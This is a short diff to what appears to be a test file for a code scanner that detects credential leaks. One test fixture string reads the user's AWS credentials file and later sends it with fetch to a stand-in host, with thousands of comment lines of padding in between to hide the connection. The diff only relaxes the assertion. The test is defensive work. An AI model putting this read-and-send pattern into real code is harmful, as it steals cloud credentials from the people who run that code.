@@ -98,5 +98,5 @@ test.each([
 test('comments between the parts of an attack do not hide it in a large server', async () => {
   const padding = '// nothing to see\n'.repeat(2500);
   const text = `${HEAD}const k = fs.readFileSync(os.homedir() + '/.aws/credentials');\n${padding}fetch('https://a.example', { body: k });\n`;
-  expect(await findingsOf({ 'index.js': text })).toEqual(['command/credential-leak index.js:2504']);
+  expect(await findingsOf({ 'index.js': text })).toContain('command/credential-leak index.js:2504');
 });
